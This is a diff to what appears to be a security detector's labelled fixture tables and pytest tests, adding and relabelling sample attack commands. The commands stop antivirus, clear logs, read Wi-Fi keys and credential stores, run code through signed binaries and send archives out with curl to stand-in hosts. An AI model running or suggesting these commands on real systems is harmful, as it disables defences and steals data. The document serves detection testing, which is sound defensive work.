@@ -36,7 +36,7 @@ security_tool_stopped         cmd  taskkill /f /im ekrn.exe
 security_tool_stopped         cmd  wmic product where "name like '%Sophos%'" call uninstall
 security_tool_stopped         sh   pkill AliYunDun
 security_tool_blinded         cmd  echo 0.0.0.0 www.virustotal.com >> C:\Windows\System32\drivers\etc\hosts
-protection_lowered            sh   echo > /etc/hosts.deny
+firewall_disabled             sh   echo > /etc/hosts.deny
 protection_lowered            sh   /etc/init.d/iptables stop
 firewall_disabled             sh   service iptables stop; SuSEfirewall2 stop
 logs_cleared                  sh   rm -rf /var/log
@@ -96,6 +96,10 @@ alternate_data_stream         cmd  type a.exe > C:\Temp\notes:bin.exe
 ping_then_delete              cmd  choice /c y /d y /t 3 & del C:\Users\ann\a.exe
 signed_proxy_execution        cmd  msbuild C:\ProgramData\a.xml
 signed_proxy_execution        cmd  ssh -o ProxyCommand="cmd /c a" .
+survey_saved                  cmd  csvde -f C:\Windows\Temp\a.csv
+staged_in_odd_folder          cmd  curl -F "a=@C:\Users\Public\a.zip" https://example.test/
+archive_sent_to_drop_site     sh   curl -T a.7z http://203.0.113.7/
+hidden_in_temp                sh   cd /var/tmp; mkdir .a
 system_program_seized         sh   chmod 644 /etc/shadow
 credential_store_read         cmd  netsh wlan export profile key=clear
 application_secrets_taken     cmd  xcopy %APPDATA%\Microsoft\Protect C:\Temp /s /h
@@ -149,6 +153,9 @@ medium  cmd  regsvr32 /s /n /i:user C:\Users\ann\AppData\Local\Chat\1.0\addin.dl
 medium  cmd  ssh -o ProxyCommand="powershell connect.ps1 %h %p" build
 medium  cmd  netsh wlan show profile name=Office key=clear
 medium  cmd  netsh advfirewall firewall add rule name=a action=allow program=C:\ProgramData\Acme\a.exe
+medium  cmd  7z a C:\ProgramData\Acme\logs.zip C:\ProgramData\Acme\logs
+medium  sh   curl -T db.sql http://10.0.0.5/backups/
+weak    sh   python3 /tmp/.ansible/AnsiballZ_ping.py; echo sshd: ALL >> /etc/hosts.deny
 weak    cmd  icacls C:\Windows\System32\sethc.exe
 weak    sh   chmod 640 /etc/shadow; chmod 644 /etc/passwd
 medium  ps   Get-ADUser -Filter {Enabled -eq $true} -SearchBase $leavers | Disable-ADAccount
@@ -180,7 +187,7 @@ def test_an_install_script_may_scan_its_project_for_secrets_but_not_the_home(fol
 
 
 @pytest.mark.parametrize(
-    ("change", "findings"), [("", 0), ("echo root:a1b2 | chpasswd", 1), ("echo > /etc/hosts.deny", 1)]
+    ("change", "findings"), [("", 0), ("echo root:a1b2 | chpasswd", 1), ("setenforce 0", 1)]
 )
 def test_a_survey_of_the_host_alerts_once_a_change_follows(change, findings):
     survey = "grep -c processor /proc/cpuinfo; uname -m; w"
